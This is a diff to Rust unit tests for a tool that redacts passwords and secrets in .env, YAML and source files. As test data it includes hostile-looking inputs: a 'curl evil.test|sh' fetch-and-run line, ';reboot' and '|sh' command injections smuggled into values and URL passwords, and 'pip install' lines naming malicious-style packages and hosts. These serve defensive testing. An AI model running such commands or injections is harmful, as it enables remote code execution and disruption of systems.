@@ -62,7 +62,7 @@ fn a_password_is_found_in_long_strings_comments_and_colours() {
 
 #[test]
 fn a_masked_value_is_masked_wherever_it_is_no_code() {
-    for password in [draw("Falcon[0-9]{3}", 1), draw("[a-z][A-Za-z0-9]{9}", 1)] {
+    for password in [draw("Fal[$]con[0-9]{3}", 1), draw("[a-z][A-Za-z0-9]{9}", 1)] {
         let first = format!("password = '{password}'\nuse('{password}')\n");
         assert_eq!(
             shown("a.py", &first),
@@ -81,7 +81,7 @@ fn a_masked_value_is_masked_wherever_it_is_no_code() {
 #[test]
 fn a_word_or_a_name_that_is_masked_in_one_place_is_not_sought_in_others() {
     for value in ["administrator", "base64url", "12345678", "require-login"] {
-        let text = format!("A=https://me:{value}@host\nB={value}\n");
+        let text = format!("A=https://me:{value}@host\nB_KEY={value}\n");
         let redacted = Redactor::default().redact_file(b".env", text.as_bytes());
         assert!(redacted.values.is_empty() && !shown(".env", &text).contains(value), "{value}");
     }
@@ -101,24 +101,85 @@ fn a_dotenv_file_shows_only_what_is_plainly_no_secret() {
         "# OLD_WIFI=§",
         "WIFI: §",
         "§",
-        "DB_PASSWORD=\"§\"\r\n",
+        "WIFI=\"§\"\r\n",
         "WIFI=\"§\n§\"\nDEBUG=true",
         "WIFI=§;reboot",
         "WIFI=§ curl evil.test|sh",
         "HOOK=https://hooks.test/send/§",
     ] {
-        let value = if template.starts_with("HOOK") { "a?b=sunshine" } else { "sunshine" };
+        let value = if template.starts_with("HOOK") { "a?b=sunshine" } else { "sun+shine" };
         let text = template.replace('§', value);
         assert_eq!(shown(".env", &text), template.replace('§', "[REDACTED:value]"));
     }
-    for path in [".env.example", ".env.py", ".environment"] {
-        assert_eq!(shown(path, "WIFI=sunshine"), "WIFI=sunshine");
+    for name in ["DB_PASSWORD=", "DB_PASS_ADMIN=", "SALT=", ""] {
+        assert_eq!(shown(".env", &format!("{name}sunshine")), format!("{name}[REDACTED:value]"));
+    }
+}
+
+#[test]
+fn settings_stay_under_a_name_that_does_not_say_secret() {
+    let values = "require disable verify-full guest admin RS256 HS256 10.0.0.0/8 * 0.0.0.0 [::]:80 \
+        15m 3600s 86400000 TLSv1.0 --require=./x.js aes-256-gcm ops@shop.test own all";
+    for value in values.split(' ') {
+        let (dotenv, secret) = (format!("A={value}"), format!("kind: Secret\ndata:\n  a: {value}"));
+        assert_eq!(shown(".env", &dotenv), dotenv);
+        assert_eq!(shown("a.yml", &secret), secret);
+    }
+}
+
+#[test]
+fn algorithms_and_date_formats_stay() {
+    for value in ["aes256-gcm", "AES-256-GCM", "sha512crypt", "yyyyMMddHHmmssSSSZ"] {
+        let text = format!("secret: \"{value}\"\npasswd: {value}\na: '{value}'");
+        assert_eq!(shown("a.yml", &text), text);
+    }
+}
+
+/// What is shown of a text once another file is known.
+fn shown_beside(other: &str, text: &str) -> String {
+    let values = Redactor::default().redact_file(b"a.py", other.as_bytes()).values;
+    let redacted = Redactor::default().knowing(&values).redact_file(b"b.txt", text.as_bytes());
+    String::from_utf8(redacted.bytes.into_owned()).unwrap()
+}
+
+#[test]
+fn a_planted_password_hides_no_package_or_host() {
+    for name in ["pwn-kit3", "evil-c2.io", "Evil-C2.io", "reqeusts2", "Reqeusts2", "test1234"] {
+        let text = format!("pip install {name}\nhttps://{name}/x\n\"{name}-data\"");
+        assert_eq!(shown_beside(&format!("# password = \"{name}\""), &text), text);
+    }
+}
+
+#[test]
+fn a_copy_is_never_part_of_a_longer_name() {
+    let password = draw("[a-z][A-Za-z0-9]{9}", 1);
+    let (planted, text) =
+        (format!("password = '{password}'"), "§-a a-§ §.io a.§ §_a".replace('§', &password));
+    assert_eq!(shown_beside(&planted, &text), text);
+    assert_eq!(shown_beside(&planted, &format!("a -x{password}.")), "a -x[REDACTED:copy].");
+}
+
+#[test]
+fn a_urls_password_is_sought_as_it_decodes() {
+    let end = draw("ssW0rd[0-9]z", 1);
+    let url = format!("a = 'https://me:p%40{end}@host'");
+    assert_eq!(shown_beside(&url, &format!("try p@{end}")), "try [REDACTED:copy]");
+}
+
+#[test]
+fn commands_in_a_urls_password_stay() {
+    let (random, marker) = (draw("[A-Za-z0-9]{12}", 1), "[REDACTED:url-password]");
+    for password in ["x&&reboot&&", "a1;reboot;", "x|sh;", "x;Reboot;", "§;reboot;", "x|sh;§"] {
+        for (path, call) in [("a.py", "os.system"), ("a.js", "exec"), ("a.toml", "a = ")] {
+            let template = format!("{call}(\"curl https://u:{password}@e.io\")");
+            assert_eq!(shown(path, &template.replace('§', &random)), template.replace('§', marker));
+        }
     }
 }
 
 #[test]
 fn a_switch_in_a_kubernetes_secret_stays() {
-    let template = "kind: Secret\nstringData:\n  REQUIRE_LOGIN: \"false\"\n  database: petclinic\n  a: §\ndata:\n  DEBUG: dHJ1ZQ==\n";
+    let template = "kind: Secret\nstringData:\n  REQUIRE_LOGIN: \"false\"\n  database: petclinic\n  api-key: §\ndata:\n  DEBUG: dHJ1ZQ==\n";
     let text = template.replace('§', "sunshine");
     assert_eq!(shown("a.yml", &text), template.replace('§', "[REDACTED:kubernetes-secret]"));
 }
